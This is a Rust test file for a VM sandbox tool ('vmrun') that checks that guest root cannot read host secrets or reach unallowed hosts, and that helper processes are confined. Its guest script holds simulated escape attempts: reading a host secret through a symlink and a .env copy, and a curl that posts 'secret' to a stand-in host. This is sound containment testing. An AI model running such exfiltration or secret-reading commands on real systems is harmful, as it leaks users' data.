//! What the guest's root can and cannot reach.

use std::net::TcpListener;
use std::sync::{Condvar, Mutex};

use vmrun_tests::mock::{Mock, head};
use vmrun_tests::processes;
use vmrun_tests::user::User;

#[test]
fn root_reads_no_host_file_and_reaches_only_what_is_allowed() {
    let mut user = User::with_repository();
    let outside = user.write("secret.txt", "canary-of-the-host");
    user.shell(
        "echo ignored.txt > .gitignore; cp ../secret.txt ignored.txt; cp ../secret.txt .env; ln -s ../secret.txt link",
    );
    user.shell("echo canary-of-the-project > visible.txt");
    let (allowed, refused) = (Mock::saying("allowed.test", "answered"), Mock::saying("refused.test", "leaked"));
    let host_service = TcpListener::bind("127.0.0.1:0").unwrap();
    host_service.set_nonblocking(true).unwrap();
    user.route("allowed.test", &allowed);
    user.route("refused.test", &refused);

    let script = format!(
        r#"id -u; ls /sys/class/net; cut -d' ' -f3 /proc/mounts | sort -u | xargs
           cat {outside} link .env ignored.txt 2>&1 | grep -c 'No such file' || true
           sync; grep -aoh 'canary-of-the-[a-z]*' /dev/vmrun/project -r /run/vmrun/disk | sort -u
           curl -s https://allowed.test/; echo
           curl -s --data secret https://refused.test/upload
           curl -s http://127.0.0.1:{port}/ || echo "curl gave $?""#,
        outside = outside.display(),
        port = host_service.local_addr().unwrap().port(),
    );
    let ran = user.vmrun(&["run", "--allow", "allowed.test", "--", "sudo", "bash", "-c", &script]);
    let expected = [
        "0",
        "lo",
        "cgroup2 devpts devtmpfs erofs ext4 overlay proc rootfs sysfs tmpfs",
        "4",
        "canary-of-the-project",
        "answered",
        "vmrun refused a request to refused.test: this host is not allowed. The user can allow it, outside the sandbox, with: vmrun net allow 'POST refused.test'",
        "curl gave 7",
    ];
    assert_eq!(ran.ok(), expected.join("\n"));
    ran.says(0, "refused refused.test: this host is not allowed; to allow it, add --allow 'POST refused.test'");
    ran.says(0, "left out because their names suggest secrets (--include adds one): .env");
    assert_eq!((allowed.connections(), refused.connections()), (1, 0));
    assert!(host_service.accept().is_err());
}

#[test]
fn each_preset_allows_what_it_says() {
    let mut user = User::with_folder();
    let (forge, other) = (Mock::saying("github.com", "forge "), Mock::saying("other.test", "other "));
    user.route("github.com", &forge);
    user.route("other.test", &other);
    let script = "try() { curl -sf \"$@\" || printf 'refused '; }; try https://github.com/a; try -d x https://github.com/a; try https://other.test/";
    for (preset, expected) in
        [("locked", "refused refused refused"), ("balanced", "forge refused refused"), ("open", "forge forge other")]
    {
        assert_eq!(user.inside(&["--net", preset], script).ok(), expected);
    }
    assert_eq!((forge.requests().len(), other.requests().len()), (3, 1));
}

#[test]
fn r19_r22_r23_bodies_stream_both_ways_for_clients_that_trust_the_sandboxs_authority() {
    static RELEASED: (Mutex<bool>, Condvar) = (Mutex::new(false), Condvar::new());
    let mock = Mock::start("api.test", |request, reply| {
        write!(reply, "{}", head("text/plain"))?;
        match &*request.line {
            // The second event waits for a request that the guest makes only once it has the first.
            "GET /events" => {
                writeln!(reply, "first").and_then(|()| reply.flush())?;
                drop(RELEASED.1.wait_while(RELEASED.0.lock().unwrap(), |released| !*released));
                writeln!(reply, "second")
            }
            "GET /release" => {
                *RELEASED.0.lock().unwrap() = true;
                RELEASED.1.notify_all();
                Ok(())
            }
            _ => reply.write_all(&request.body),
        }
    });
    let mut user = User::with_folder();
    user.route("api.test", &mock);
    let script = r#"
        curl -sN https://api.test/events | { read -r line; echo "$line"; curl -s https://api.test/release; cat; }
        head -c 8000000 /dev/urandom > /tmp/body
        for version in --http1.1 --http2; do curl -s $version -T - https://api.test/echo < /tmp/body | cmp - /tmp/body; done
        python3 -c 'from urllib.request import *; print(urlopen("https://api.test/", b"python").read().decode())'
        node -e 'fetch("https://api.test/", {method: "POST", body: "node"}).then(reply => reply.text()).then(console.log)'"#;
    assert_eq!(user.inside(&["--allow", "api.test"], script).ok(), "first\nsecond\npython\nnode");
}

#[test]
fn h1_h3_every_process_that_reads_the_guest_is_confined() {
    let mut user = User::with_folder();
    user.set("UNRELATED_TOKEN", "canary-of-the-environment");
    let mut vmrun = user.spawn(&["run", "--", "sh", "-c", "env | grep -c canary; cat"]);
    assert_eq!(vmrun.line(), "0");
    let confined: Vec<_> =
        processes::descendants(vmrun.child.id()).into_iter().filter(|process| process.role != "supervisor").collect();
    assert!(
        confined.iter().any(|process| process.role == "gateway")
            && confined.iter().any(|process| process.runs_the_guest())
    );
    let (sandbox, cache) = (user.sandboxes()[0].display().to_string(), vmrun_tests::user::setting("VMRUN_TEST_CACHE"));
    let listed = ["socket:", "pipe:", "anon_inode:", "/memfd:", "/dev/null", "/dev/kvm", &sandbox, &cache];
    let stream = |number| std::fs::read_link(format!("/proc/{}/fd/{number}", vmrun.child.id())).unwrap();
    let streams = [0, 1, 2].map(|number| stream(number).display().to_string());
    for process in confined {
        let status = ["Seccomp", "NoNewPrivs", "NSsid"].map(|field| process.status(field).unwrap());
        assert_eq!(status, ["2", "1", &process.id.to_string()], "{process:?}");
        // The gateway holds secrets, so not even its own user may look into it.
        let environment = std::fs::read(format!("/proc/{}/environ", process.id)).ok();
        assert_eq!(environment, (process.role != "gateway").then(Vec::new), "{process:?}");
        let descriptors = process.descriptors();
        let is_listed = |target: &String| listed.iter().any(|start| target.starts_with(start));
        assert_eq!(descriptors.is_empty(), process.role == "gateway");
        assert!(descriptors.iter().all(|target| is_listed(target) && !streams.contains(target)), "{descriptors:?}");
    }
    drop(vmrun.child.stdin.take());
    vmrun.finish().ok();
    assert!(user.vmrun(&["doctor"]).stdout.contains("ok      confinement"));
}
